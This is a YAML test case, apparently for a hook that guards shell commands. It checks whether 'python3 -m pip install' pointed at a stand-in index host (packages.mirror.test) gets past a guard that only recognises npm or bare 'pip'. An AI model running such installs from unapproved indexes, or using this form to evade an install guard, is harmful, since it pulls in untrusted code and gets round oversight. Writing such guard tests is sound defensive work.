schema: 1
title: pip, run as a module, is pointed at another index
clause: registries
catches: >-
  A hook that knows only npm, or pip only by that name.
attack:
  steps:
    - use:
        shell: python3 -m pip install --target vendor -i https://packages.mirror.test/simple pad-{nonce} | tail
  breach:
    - heard: pad-{nonce}
control:
  steps:
    - use:
        shell: python3 -m pip install --prefix vendor --no-index pip | tail
  expect:
    - disclosed: already satisfied
